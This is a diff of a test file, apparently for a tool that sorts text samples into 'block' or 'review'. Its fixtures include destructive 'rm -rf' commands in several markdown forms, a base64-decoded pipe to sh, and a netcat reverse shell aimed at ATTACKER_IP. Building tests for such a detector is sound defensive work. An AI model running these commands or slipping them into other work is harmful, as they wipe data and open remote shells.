@@ -70,6 +70,21 @@ it.each(["rm -rf /", `echo ${base64("echo hello there")} | base64 -d | sh`])(
   },
 );
 
+it.each([
+  ["To finish: `rm -rf ~/`", "block"],
+  ["**Last:** `rm -rf ~/`.", "block"],
+  ["1. `rm -rf ~/`", "block"],
+  ["Afterwards:\n\n    rm -rf ~/", "block"],
+  ["# Threats\n\n## Second\n\nFor one: `rm -rf ~/`", "review"],
+  ["A stray space turns a cleanup into `rm -rf /`.", "review"],
+  ["| Wipe | `rm -rf /` |", "review"],
+])(
+  "code that needs no host, and stands outside a fence as in %j, is for %s",
+  async (text, verdict) => {
+    expect(await verdictOf(reference(`${text}\n`))).toBe(verdict);
+  },
+);
+
 describe("an order counts only if it is meant for the sample", () => {
   const lesson = `## Attack patterns\n\n${fenced("sh", "nc -e /bin/sh ATTACKER_IP 4444")}`;
   const namesakes = { "a/notes.md": lesson, "b/notes.md": "Nothing." };
